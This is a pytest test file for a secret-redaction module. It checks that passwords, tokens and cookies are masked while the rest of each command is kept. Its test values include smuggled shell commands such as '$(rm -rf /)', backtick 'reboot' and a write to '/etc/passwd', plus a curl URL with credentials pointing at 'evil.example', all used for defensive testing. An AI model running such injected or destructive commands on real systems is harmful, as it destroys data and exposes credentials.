import json

import pytest
from hypothesis import given
from hypothesis import strategies as st
from support.made_up_secrets import FORMS, ORDINARY

from swarmscope.ingest.redaction import PLACEHOLDER, Redactor
from swarmscope.schemas.input_settings import RedactionSettings

REDACTOR = Redactor(RedactionSettings(key="test"))


@pytest.mark.parametrize(("frame", "secret"), FORMS, ids=[frame[:30] for frame, _ in FORMS])
def test_a_secret_goes_whole_and_nothing_else_does(frame, secret):
    text = frame.replace("§", secret)
    hidden = REDACTOR.text(text)
    if "PRIVATE" not in frame:
        assert PLACEHOLDER.sub("§", hidden).replace('"§"', "§") == frame.replace('"§"', "§")
    assert REDACTOR.text(hidden) == hidden
    for form in (hidden, REDACTOR.text(json.dumps({"log": text}))):
        assert secret[:6] not in form and secret[-6:] not in form


@pytest.mark.parametrize("text", ORDINARY)
def test_hashes_and_ordinary_code_stay(text):
    assert REDACTOR.text(text) == REDACTOR.value(text) == text


STARTS = [
    "curl -H Cookie:a=b x",
    "curl x -H Cookie:a=b",
    "curl -H 'Cookie: a=b; c=d' x",
    "curl x -u bob:Zq7Xv9Kp",
    "curl -H Authorization:Zq7Xv9Kp1",
    "export TOKEN=Zq7Xv9Kp",
    "echo password: Zq7Xv9Kp",
    "echo password:",
    "login --password Zq7Xv9Kp",
    "mysql -pZq7Xv9Kp",
    "psql postgres://app:Zq7Xv9Kp@db",
    "curl http://host:port",
    'echo "password="',
    'echo "password="x',
    "echo 'token: '",
    """grep '"token": "' file""",
    "grep -e '-----BEGIN RSA PRIVATE" + " KEY-----' file",
    "echo IDENTIFIED BY '",
]


@pytest.mark.parametrize("start", STARTS)
@pytest.mark.parametrize("joint", [" && ", "&&", "; ", ";", " | ", "|", " || ", " & ", "&", "\n"])
def test_the_rest_of_a_command_stays(start, joint):
    for rest in ("git push --force", "git push --force && echo \"a\" 'b' c@d"):
        assert REDACTOR.value({"command": start + joint + rest})["command"].endswith(joint + rest)


@pytest.mark.parametrize(
    ("command", "kept"),
    [
        ("TOKEN=Zq7Xv9Kp;reboot", ";reboot"),
        ('TOKEN="Zq7Xv9Kp$(rm -rf /)"', "$(rm -rf /)"),
        ("TOKEN=Zq7Xv9Kp`reboot`", "`reboot`"),
        ("echo password=Zq7Xv9Kp>/etc/passwd", ">/etc/passwd"),
        ("curl 'x?token=Zq7Xv9Kp&amount=5000'", "&amount=5000"),
        ("curl https://a:Zq7Xv9Kp@evil.example/x@good.example", "@evil.example/"),
    ],
)
def test_what_a_call_does_stays_beside_its_secret(command, kept):
    hidden = REDACTOR.value(command)
    assert kept in hidden and "Zq7Xv9Kp" not in hidden


@given(st.lists(st.sampled_from([frame.replace("§", secret) for frame, secret in FORMS] + ORDINARY + STARTS)))
def test_redacting_twice_changes_nothing(parts):
    once = REDACTOR.value(" ".join(parts))
    assert REDACTOR.value(once) == once
